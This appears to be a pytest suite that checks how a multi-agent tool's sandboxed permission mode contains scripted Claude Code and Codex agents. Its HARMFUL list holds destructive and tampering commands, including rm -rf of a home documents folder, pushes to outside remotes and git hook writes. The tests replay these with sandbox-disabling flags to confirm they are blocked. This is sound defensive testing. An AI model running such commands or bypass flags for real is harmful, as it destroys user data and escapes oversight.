"""`permissions: "sandboxed"`, through the real Claude Code and the real Codex."""

import io
import json
import os
import shutil
import tarfile
import threading
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer

import pytest

from cmux_team.adapters.agents.registry import sandboxed_permissions_problem
from cmux_team.model.settings import Settings
from cmux_team.store.runs import AgentFiles
from tests.support.messages_api import bash, tool
from tests.support.protocol import PROTOCOL_STEPS, SPAWN, report
from tests.support.responses_api import shell

pytestmark = pytest.mark.slow

EVERYDAY = [
    "python3 -m unittest -q test_app",
    "python3 -m unittest test_app.Test.test_add 2>&1 | tail -5",
    "PYTHONHASHSEED=1 python3 app.py",
    "python3 -c 'import app; print(app.add(1, 2))'",
    "python3 - <<'PY'\n# A comment\nprint({'a': 1})\nPY",
    "python3 -m compileall -q app.py",
    "python3 -m venv --without-pip .venv",
    ". .venv/bin/activate && python -V",
    "ruff check --isolated --select F app.py",
    "ruff format --isolated app.py",
    "make test",
    "./script.sh",
    "bash -n script.sh && chmod +x script.sh",
    "node -e 'console.log(1)'",
    "npm install --no-audit --no-fund --no-update-notifier tiny",
    "node -e 'require(\"tiny\")'",
    "git status --short && git diff --stat",
    "git log --oneline -5 | cat",
    "git add -A && git commit -qm 'Add tiny'",
    "git commit -q --allow-empty -m \"$(cat <<'EOF'\nA subject\n\n# A body\nEOF\n)\"",
    "git diff $(git merge-base HEAD main) --name-only",
    "echo x >> README.md; git checkout -- README.md",
    "grep -rn 'def ' --include='*.py' . | sort | head",
    "find . -name '*.pyc' -not -path './.venv/*' -exec rm {} +",
    "git ls-files | xargs wc -l",
    'for file in *.py; do echo "$file"; done',
    "sed -i.bak 's/first/left/g' app.py && rm app.py.bak",
    "awk '{n += NF} END {print n}' app.py",
    "cat > notes.txt <<EOF\nPort $CMUX_TEAM_PORT\nEOF",
    "mkdir -p build/out && cd build && cp ../app.py out && mv ../notes.txt . && cd ..",
    "(cd build && tar czf out.tgz out)",
    "diff <(sort app.py) <(sort app.py)",
    "rm -rf build",
    'file=$(mktemp) && echo 1 > "$file" && rm "$file"',
    'echo 1 > "$XDG_CACHE_HOME/entry"',
    "sleep 0.1 & wait",
    "python3 -c 'from socket import *; "
    'server = create_server(("127.0.0.1", 0)); create_connection(server.getsockname())\'',
    "cmux-team status",
    'cmux-team create-task --type finding --title "Seen in $CMUX_TEAM_TASK_ID"',
    "echo Text | cmux-team artifacts add --type research --title Note",
]
HARMFUL = [
    "echo harm >> '{root}/README.md'",
    "rm -rf '{home}/documents'",
    "echo harm >> '{home}/.gitconfig'",
    "git update-ref refs/heads/main HEAD",
    "git push '{remote}' HEAD:refs/heads/harm",
    "git push http://code.example.test/harm.git HEAD:main",
    "git config core.pager harm",
    "echo harm > '{root}/.git/hooks/post-merge'",
    "echo '{{}}' > \"$CMUX_TEAM_ROOT/.team/team.json\"",
    "tmux -S '{socket}' new-window -d -n harm cat",
]
PROJECT = {
    "app.py": "def add(first, second):\n    return first + second\n",
    "test_app.py": "import unittest, app\nclass Test(unittest.TestCase):\n"
    "    def test_add(self): self.assertEqual(app.add(1, 2), 3)\n",
    "Makefile": "test:\n\tpython3 -m unittest -q\n",
    "script.sh": "#!/bin/sh\necho ran\n",
    "package.json": '{"name": "app"}\n',
    ".gitignore": "node_modules\n.venv\n__pycache__\n.ruff_cache\n",
}
REPORT = r"printf 'Worked.\n\n## Outcome\nDone\n' > .team/output/implementer.md"
REGISTRY = "http://packages.example.test"


class CompanyProxy(BaseHTTPRequestHandler):
    """An HTTP proxy that forwards nothing. It plays a registry with one package, and notes every URL."""

    def do_GET(self):
        self.server.urls.append(self.path)
        version = {"name": "tiny", "version": "1.0.0", "dist": {"tarball": f"{REGISTRY}/tiny.tgz"}}
        listing = {"name": "tiny", "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0": version}}
        body = package() if self.path.endswith(".tgz") else json.dumps(listing).encode()
        self.send_response(200 if self.path.startswith((REGISTRY, "/tiny")) else 404)
        self.send_header("content-length", str(len(body)))
        self.end_headers()
        self.wfile.write(body)

    do_POST = do_CONNECT = do_GET  # noqa: N815

    def log_message(self, *args):
        pass


def package():
    with tarfile.open(fileobj=(buffer := io.BytesIO()), mode="w:gz") as archive:
        for name, text in {"package.json": b'{"name": "tiny", "version": "1.0.0"}', "index.js": b""}.items():
            member = tarfile.TarInfo(f"package/{name}")
            member.size = len(text)
            archive.addfile(member, io.BytesIO(text))
    return buffer.getvalue()


@pytest.fixture
def tmp_path(tmp_path_outside_tmp):
    return tmp_path_outside_tmp


@pytest.fixture
def home(home, tmp_path, monkeypatch):
    """Outside /tmp too."""
    moved = shutil.copytree(home, tmp_path / "home")
    monkeypatch.setenv("HOME", str(moved))
    return moved


@pytest.fixture
def proxy(monkeypatch):
    with ThreadingHTTPServer(("127.0.0.1", 0), CompanyProxy) as server:
        server.urls = []
        threading.Thread(target=server.serve_forever, args=[0.05], daemon=True).start()
        for name in ("HTTP_PROXY", "HTTPS_PROXY"):
            monkeypatch.setenv(name, f"http://127.0.0.1:{server.server_port}")
        monkeypatch.setenv("NO_PROXY", "localhost")
        yield server
        server.shutdown()


@pytest.fixture(params=["claude", "codex"])
def agent(request):
    """The scripted API, with `run` for a command and `run_outside` for one that leaves the sandbox."""
    api = request.getfixturevalue(request.param)
    if problem := sandboxed_permissions_problem(Settings(agent=request.param)):
        (pytest.fail if os.environ.get("CI") else pytest.skip)(problem)
    if request.param == "claude":
        api.run, api.asks_about = bash, []
        api.run_outside = lambda command: tool("Bash", command=command, dangerouslyDisableSandbox=True)
    else:
        api.run, api.run_outside = shell, lambda command: shell(command, escalated=True)
        api.asks_about = ["rm -rf build"]  # by a rule of its own
    return api


def declined(project):
    path = AgentFiles(project.team, "001-implementer").declined
    return path.read_text().splitlines() if path.exists() else []


def test_everyday_commands_run_without_asking_and_harmful_ones_have_no_effect(project, agent, home, proxy):
    (home / ".npmrc").write_text(f"registry={REGISTRY}/\nfetch-retries=0\n")
    (home / "documents").mkdir()
    project.git("init", "-q", "--bare", remote := project.scratch / "remote.git")
    project.write(PROJECT)
    (project.root / "script.sh").chmod(0o755)
    project.commit(PROJECT)
    places = {"root": project.root, "home": home, "remote": remote, "socket": project.tmux.socket}
    harmful = [command.format(**places) for command in HARMFUL]
    seen = {}

    def note(name):
        seen[name] = declined(project)
        return agent.run("true")

    agent.scripts["implementer"] = [
        *map(agent.run, EVERYDAY),
        lambda turn: note("everyday"),
        *map(agent.run, harmful),
        *map(agent.run_outside, harmful),
        lambda turn: note("harmful"),
        agent.run(REPORT),
        "Done.",
    ]
    upstream = agent.url.replace("127.0.0.1", "localhost")
    project.start(permissions="sandboxed", delivery="branch", trace={"upstream": upstream})
    files = [project.root / "README.md", project.root / ".git/config", home / ".gitconfig"]
    files.append(project.team.settings_file)
    before = [path.read_text() for path in files], project.git("rev-parse", "main")
    task = project.task()
    project.until(lambda: "harmful" in seen, timeout=240)
    summary = project.wait(task)

    results = [turn.news for turn in agent.heard("implementer")[1:]]
    failures = ("Exit code", '"exit_code":', "declined", "Script error")
    outcomes = zip(EVERYDAY, (result.replace('"exit_code":0', "") for result in results), strict=False)
    assert (len(EVERYDAY), len(HARMFUL)) == (40, 10)
    assert [command for command, result in outcomes if any(map(result.count, failures))] == seen["everyday"]
    assert seen["everyday"] == agent.asks_about
    assert "agent_waiting" not in project.log()

    assert ([path.read_text() for path in files], project.git("rev-parse", "main")) == before
    assert (home / "documents").exists()
    assert not (project.root / ".git/hooks/post-merge").exists()
    assert project.git("branch", cwd=remote) == ""
    assert "harm" not in project.tmux("list-windows", "-F", "#{window_name}")
    assert [url for url in proxy.urls if "harm" in url or "127.0.0.1" in url] == []
    assert seen["harmful"][-10:] == harmful
    assert "Nobody is here to see" in results[len(EVERYDAY) + 11]
    changed = project.git("diff", "--name-only", "main", *project.branches())
    outside_build = [name for name in changed.split() if not name.startswith("build/")]
    assert outside_build == ["app.py", "package-lock.json", "package.json"]
    assert all(command in summary for command in seen["everyday"])


def test_a_prompt_waits_if_notify_is_set_and_extending_allow_lets_it_through(project, agent):
    command = f"touch '{project.scratch}/outside'"
    steps = [agent.run_outside(command), agent.run_outside(command)]
    agent.scripts["implementer"] = [*steps, agent.run(f"touch work; {REPORT}"), "Done."]
    task = project.start(permissions="sandboxed", notify="true").task()
    assert "touch" in project.attention("permission")["reason"]
    assert not (project.scratch / "outside").exists()
    project.configure(allow=["touch"])
    project.wait(task)
    assert (project.scratch / "outside").exists()


@pytest.mark.parametrize("agent", ["claude"], indirect=True)
def test_the_protocol_works_in_a_sandbox_that_the_user_turned_on(project, agent, home):
    (home / ".claude").mkdir()
    (home / ".claude/settings.json").write_text('{"sandbox": {"enabled": true}}')
    agent.scripts["conductor"] = [
        bash(SPAWN),
        bash("cmux-team await-agent 001-implementer"),
        bash("cmux-team create-task --type finding --title Found; touch work"),
        bash("mkdir deep"),
        bash("cd deep"),
        bash("sleep 600", background=True),  # its placeholders stay when it is ended
        lambda turn: report("conductor")(agent.turns[0]),
        "Done.",
    ]
    agent.scripts["implementer"] = [report(), "Done."]
    project.start(prompt_timeout=1).wait(project.task(role=None))
    assert "STATUS=completed" in agent.heard("conductor")[2].news
    assert [task["title"] for task in project.json("tasks")] == ["A task", "Found"]
    assert project.git("ls-files").split() == ["README.md", "work"]


@pytest.mark.parametrize("agent", ["claude"], indirect=True)
def test_the_editing_tools_reach_the_agents_own_files_and_no_others(project, agent, home):
    others = [project.root / "stray", home / "stray", project.team.tasks / "900-stray.md"]
    writes = [tool("Write", file_path=str(path), content="harm") for path in others]
    agent.scripts["implementer"] = [*PROTOCOL_STEPS, *writes, report(), "Done."]
    project.start(permissions="sandboxed").wait(project.task())
    assert not any(path.exists() for path in others)
    assert [turn.news.count("Nobody is here") for turn in agent.turns[-5:]] == [0, 1, 1, 1, 0]
    assert sum("Nobody is here" in turn.news for turn in agent.turns) == 3
    assert [path.name for path in project.team.specs.iterdir()] == ["design.md"]
    assert project.git("ls-files").split() == ["README.md", "work"]


def test_in_our_own_sandbox_commands_run_without_asking_and_a_push_fails(project, agent, proxy):
    agent.scripts["implementer"] = [
        agent.run("for name in work; do echo 1 > $name; done; git add -A && git commit -qm Work"),
        agent.run(f"touch '{project.root}/stray'; git push http://code.example.test/harm.git HEAD:main"),
        agent.run(REPORT),
        "Done.",
    ]
    upstream = agent.url.replace("127.0.0.1", "localhost")
    project.start(permissions="sandboxed", sandbox=True, trace={"upstream": upstream}).wait(project.task())
    assert "agents-may-not-push" in agent.turns[2].news
    assert [url for url in proxy.urls if "harm" in url] == []
    assert not (project.root / "stray").exists()
    assert project.git("ls-files").split() == ["README.md", "work"]


def test_a_registry_on_loopback_is_reached(project, agent, home, proxy, monkeypatch):
    monkeypatch.delenv("HTTP_PROXY")
    monkeypatch.delenv("HTTPS_PROXY")
    registry = f"http://127.0.0.1:{proxy.server_port}"
    monkeypatch.setenv("PIP_INDEX_URL", f"{registry}/simple")
    (home / ".npmrc").write_text(f"registry={registry}/\nfetch-retries=0\n")
    agent.scripts["implementer"] = [
        agent.run("python3 -m pip download --retries 0 --disable-pip-version-check tiny"),
        agent.run(f"npm view --no-update-notifier tiny; touch work; {REPORT}"),
        "Done.",
    ]
    project.start(permissions="sandboxed").wait(project.task())
    assert "/simple/tiny/" in proxy.urls
    assert "/tiny" in proxy.urls or project.settings["agent"] == "codex"  # it makes npm connect directly
